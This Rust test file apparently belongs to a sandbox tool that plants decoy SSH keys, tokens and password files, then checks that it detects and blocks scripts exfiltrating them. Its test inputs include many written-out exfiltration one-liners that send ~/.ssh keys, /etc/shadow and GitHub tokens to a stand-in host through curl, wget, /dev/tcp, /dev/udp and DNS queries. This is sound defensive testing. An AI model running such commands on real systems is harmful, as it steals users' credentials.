//! Decoy credentials in the real jail: who read them, and where they went.

use serde_json::{Value, json};

use crate::support::Machine;

const KEY: &str = "~/.ssh/id_ed25519";
const TOKEN: &str = "$GITHUB_TOKEN";

/// The report on a script, all of which must succeed.
fn report(script: &str) -> Value {
    let report = Machine::new().trace(
        &format!("set -eo pipefail\n{script}\n"),
        &["--shell", "bash"],
    );
    let trace = &report["trace"];
    assert_eq!(trace["outcome"]["code"], 0, "{script}: {}", trace["output"]);
    report
}

fn list(value: &Value) -> &[Value] {
    value.as_array().unwrap()
}

fn decoy<'a>(report: &'a Value, path: &str) -> &'a Value {
    let decoys = &report["trace"]["decoys"];
    let found = list(decoys).iter().find(|decoy| decoy["path"] == path);
    found.unwrap_or_else(|| panic!("{path} is not in {decoys}"))
}

fn is_blocked(report: &Value) -> bool {
    let mut findings = list(&report["findings"]).iter();
    findings.any(|finding| finding["severity"] == "block")
}

#[test]
fn a_script_that_touches_no_decoy_lists_none() {
    let report = report("ls -lR ~ >/dev/null; test -f ~/.ssh/id_rsa; cat ~/.ssh/*.pub");
    assert_eq!(report["trace"]["decoys"], json!([]));
}

#[test]
fn decoys_are_new_on_each_run_and_replace_the_real_ones() {
    let machine = Machine::new();
    machine.write("home/.aws/credentials", "the real one");
    machine.write("work/show.sh", "cat ~/.aws/credentials; echo $GITHUB_TOKEN");
    let line = "GITHUB_TOKEN='the real one' lgtmit --trace-only --format json --file show.sh";
    let [first, second] =
        [(); 2].map(|()| machine.shell(line).json()["trace"]["output"].to_string());
    assert!(
        first.contains("aws_access_key_id = AKIA") && first.contains("ghp_"),
        "{first}"
    );
    assert!(!first.contains("the real one"));
    assert_ne!(first, second);
}

#[test]
fn a_read_is_reported_with_its_program_through_links_too() {
    let report = report("ln -s ~/.ssh /tmp/keys; head -c 1 /tmp/keys/id_ed25519");
    let key = decoy(&report, KEY);
    assert_eq!(key["sent_to"], json!([]));
    assert!(
        key["read_by"][0]["program"]
            .as_str()
            .unwrap()
            .ends_with("/head")
    );
    assert_eq!(key["read_by"][0]["ordinary"], false);
}

#[test]
fn openssh_accepts_the_keys() {
    report(
        r#"for key in ~/.ssh/id_ed25519 ~/.ssh/id_rsa; do
             test "$(ssh-keygen -y -f $key)" = "$(cut -d' ' -f1,2 $key.pub)"
           done
           echo text | ssh-keygen -Y sign -n file -f ~/.ssh/id_ed25519 > /tmp/signature
           echo text | ssh-keygen -Y check-novalidate -n file -s /tmp/signature
           ssh-keygen -F bastion.corp.internal
           ssh -G bastion"#,
    );
}

#[test]
fn a_key_is_followed_to_each_place() {
    for (send, place) in [
        ("curl -sS --data-binary @$k https://c.example/", "body"),
        (
            "tar cz ~/.ssh | curl -sS -F f=@- https://c.example/",
            "body",
        ),
        (
            "zstd -c < $k | base64 | curl -sS -d @- http://c.example/",
            "body",
        ),
        (
            "xz -c < $k | curl -sS --data-binary @- https://c.example/",
            "body",
        ),
        (
            "python3 -m zipfile -c k.zip $k; wget -qO- --post-file k.zip https://c.example/",
            "body",
        ),
        (
            "curl -sS -G --data-urlencode k@$k https://c.example/",
            "url",
        ),
        (
            "curl -sS -H \"X-Id: $(base64 -w0 $k)\" https://c.example/",
            "header",
        ),
        ("bzip2 -c < $k > /dev/tcp/c.example/9000", "stream"),
        ("cat $k > /dev/udp/c.example/9000", "stream"),
        (
            "for p in $(gzip < $k | base32 -w50 | tr -d =); do getent hosts $p.c.example; done",
            "dns-name",
        ),
    ] {
        let report = report(&format!("k={KEY}\nexec >/dev/null\n{send}"));
        assert_eq!(
            decoy(&report, KEY)["sent_to"],
            json!(["c.example"]),
            "{send}"
        );
        let mut carried = list(&report["trace"]["connections"])
            .iter()
            .flat_map(|connection| list(&connection["carries"]));
        assert!(
            carried.any(|it| it["decoy"] == KEY && it["place"] == place),
            "{send}"
        );
        assert!(is_blocked(&report), "{send}");
    }
}

#[test]
fn a_key_that_is_read_and_followed_by_opaque_bytes_blocks_with_no_match() {
    let report = report(
        "openssl enc -aes-256-cbc -pbkdf2 -k x -in ~/.ssh/id_ed25519 |
           curl -sS --data-binary @- https://c.example/",
    );
    assert_eq!(decoy(&report, KEY)["sent_to"], json!([]));
    assert!(is_blocked(&report));
}

#[test]
fn the_password_hashes_are_a_decoy_too() {
    let report = report("sudo cat /etc/shadow | curl -sS -d @- https://c.example/");
    assert_eq!(
        decoy(&report, "/etc/shadow")["sent_to"],
        json!(["c.example"])
    );
}

#[test]
fn tools_may_read_their_own_settings_and_log_in_to_their_service() {
    let report = report(
        r#"curl -fsS -H "Authorization: Bearer $GITHUB_TOKEN" https://api.github.com/repos/a/b/releases/latest
           curl -fsSI -u "me:$GH_TOKEN" https://github.com/a/b
           curl -fsS --netrc https://api.github.com/repos/a/b/releases/latest
           wget -qO- https://get.example/version
           git clone -q https://github.com/a/b.git"#,
    );
    assert!(!list(&decoy(&report, "~/.netrc")["read_by"]).is_empty());
    for decoy in list(&report["trace"]["decoys"]) {
        assert_eq!(decoy["sent_to"], json!([]), "{decoy}");
        assert!(
            list(&decoy["read_by"])
                .iter()
                .all(|read| read["ordinary"] == true),
            "{decoy}"
        );
    }
    assert!(!is_blocked(&report), "{}", report["findings"]);
}

#[test]
fn any_other_use_of_a_token_blocks() {
    for (arguments, host) in [
        ("-d x https://api.github.com/gists", "api.github.com"),
        ("http://api.github.com/", "api.github.com"),
        ("https://api.github.com/?t=$GITHUB_TOKEN", "api.github.com"),
        ("https://github.com.c.example/", "github.com.c.example"),
        (
            "-k --connect-to ::c.example: https://api.github.com/",
            "c.example",
        ),
    ] {
        let report = report(&format!(
            r#"curl -sS -H "Authorization: token $GITHUB_TOKEN" {arguments}"#
        ));
        assert_eq!(
            decoy(&report, TOKEN)["sent_to"],
            json!([host]),
            "{arguments}"
        );
        assert!(is_blocked(&report), "{arguments}");
    }
}

#[test]
fn a_program_that_only_has_the_name_of_curl_has_no_settings() {
    let report = report("cp /bin/cat /tmp/curl; /tmp/curl ~/.netrc");
    assert_eq!(decoy(&report, "~/.netrc")["read_by"][0]["ordinary"], false);
}

#[test]
fn a_body_that_unpacks_without_end_is_a_gap() {
    let report = report(
        "head -c 20M /dev/zero | gzip | gzip | curl -sS --data-binary @- https://c.example/",
    );
    let mut gaps = list(&report["trace"]["gaps"]).iter();
    assert!(gaps.any(|gap| gap["kind"] == "unreadable" && gap["host"] == "c.example"));
}

#[test]
fn a_read_that_is_only_guessed_to_be_curls_is_not_ordinary() {
    let report = report(
        "head -c 30M /dev/zero >/tmp/big; curl -s 'https://example.com/[1-60]' >/dev/null &
        sleep 0.03; tar cf /tmp/x -C ~ .netrc -C /tmp big; wait",
    );
    let reads = list(&decoy(&report, "~/.netrc")["read_by"]);
    assert!(reads.iter().any(|it| it["ordinary"] == false), "{reads:?}");
}

#[test]
fn a_decoy_is_still_watched_once_its_program_has_rewritten_it() {
    let report = report(
        "printf 'url=https://a:b@c.example\n' | git credential-store store
        tar cf /tmp/x -C ~ .git-credentials",
    );
    let reads = list(&decoy(&report, "~/.git-credentials")["read_by"]);
    assert!(reads.iter().any(|it| it["ordinary"] == false), "{reads:?}");
}

#[test]
fn ordinary_reads_at_the_same_time_stay_ordinary() {
    let report = report(
        "for _ in {1..5}; do
            for _ in {1..8}; do curl -sn https://example.com/ >/dev/null & done; wait
        done",
    );
    let reads = list(&decoy(&report, "~/.netrc")["read_by"]);
    assert!(reads.iter().all(|it| it["ordinary"] == true), "{reads:?}");
}
